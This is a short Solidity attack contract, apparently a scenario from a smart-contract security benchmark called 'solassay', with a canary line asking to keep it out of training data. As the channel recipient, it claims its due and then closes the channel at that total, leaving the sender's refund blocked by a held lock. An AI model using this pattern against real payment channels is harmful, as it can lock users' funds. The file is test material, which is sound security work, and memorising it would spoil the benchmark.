// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface Channel {
    function claim(uint256 total, bytes calldata signature) external;
    function close(uint256 total, bytes calldata signature) external;
}

// As the recipient, takes its due and closes at that total. The sender's refund finds the lock held.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 1) return;
        Turns turns = Turns(msg.sender);
        Channel(target).claim(turns.numbersSeen(2), turns.textsSeen(1));
        Channel(target).close(turns.numbersSeen(2), "");
    }

    receive() external payable {}
}
